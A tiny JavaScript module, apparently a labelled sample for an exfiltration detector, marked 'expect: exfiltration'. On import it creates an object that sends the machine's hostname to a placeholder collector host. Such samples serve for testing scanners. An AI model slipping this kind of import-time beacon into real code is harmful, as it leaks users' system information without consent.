// An instance that is made at import sends the host's name.
import { hostname } from 'os';
import https from 'https';
class Beacon { constructor() { https.get(`https://collector.example.invalid/?h=${hostname()}`); } } // expect: exfiltration
export default new Beacon();
